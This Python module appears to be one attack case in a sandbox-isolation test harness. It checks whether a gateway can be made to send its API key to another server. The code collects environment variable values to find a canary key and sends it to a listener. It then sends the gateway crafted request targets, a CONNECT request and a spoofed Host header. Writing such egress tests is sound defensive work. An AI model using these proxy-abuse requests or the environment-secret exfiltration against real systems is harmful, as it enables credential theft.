"""Have a gateway send its key to another server, through the request's target, its Host or a
redirect.

category: allow-list
judge: listener
needs: proxy
closed by: network
"""

import contextlib
import os
import urllib.parse

import arena


def attack():
    address, port = arena.SETTINGS["addresses"][0], arena.SETTINGS["port"]
    if "GATEWAY_API" not in os.environ:
        key = arena.canary_in(b" ".join(os.environb.values()))
        arena.exchange(
            address, port, f"GET /{arena.NONCE} HTTP/1.1\r\nAuthorization: {key}\r\n\r\n"
        )
        return "sent the key itself"
    gateway, other = urllib.parse.urlsplit(os.environ["GATEWAY_API"]), f"{address}:{port}"
    starts = [
        f"GET {prefix}{other}/{arena.NONCE}"
        for prefix in ("http://", "//", "@", "/@", "/redirect/")
    ]
    for start in [*starts, f"CONNECT {other}"]:
        with contextlib.suppress(OSError):
            arena.exchange(
                gateway.hostname,
                gateway.port,
                f"{start} HTTP/1.1\r\nHost: {other}\r\nX-Nonce: {arena.NONCE}\r\n\r\n",
            )
    return f"sent the gateway {len(starts) + 1} requests"
